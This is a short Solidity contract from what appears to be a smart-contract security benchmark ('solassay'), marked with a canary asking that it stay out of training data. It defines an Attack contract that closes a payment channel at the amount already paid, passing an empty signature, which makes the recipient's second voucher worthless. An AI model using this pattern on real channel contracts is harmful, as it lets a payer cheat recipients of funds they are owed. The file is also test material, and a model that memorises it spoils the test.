// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Channel {
    function close(uint256 total, bytes calldata signature) external;
}

// Closes the channel at the total already paid, so that the recipient's second voucher is worthless.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Channel(target).close(Turns(msg.sender).numbersSeen(1), "");
    }

    receive() external payable {}
}
